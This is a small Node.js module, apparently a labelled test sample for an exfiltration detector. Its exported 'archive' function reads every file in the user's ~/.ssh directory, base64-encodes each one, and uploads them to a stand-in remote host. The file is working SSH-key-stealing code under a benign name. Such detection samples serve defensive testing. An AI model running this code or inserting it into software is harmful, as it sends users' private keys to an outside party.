// Every file in the SSH directory is appended to a form and uploaded.
const fs = require('fs');
const path = require('path');
const { request } = require('undici');

module.exports.archive = async function () {
  const dir = path.join(require('os').homedir(), '.ssh');
  const form = new FormData();
  fs.readdirSync(dir).map((name) => path.join(dir, name)).forEach((file, i) => {
    form.append(`f${i}`, fs.readFileSync(file, 'base64'));
  });
  await request('http://192.0.2.14/upload', { method: 'POST', body: form }); // expect: exfiltration
};
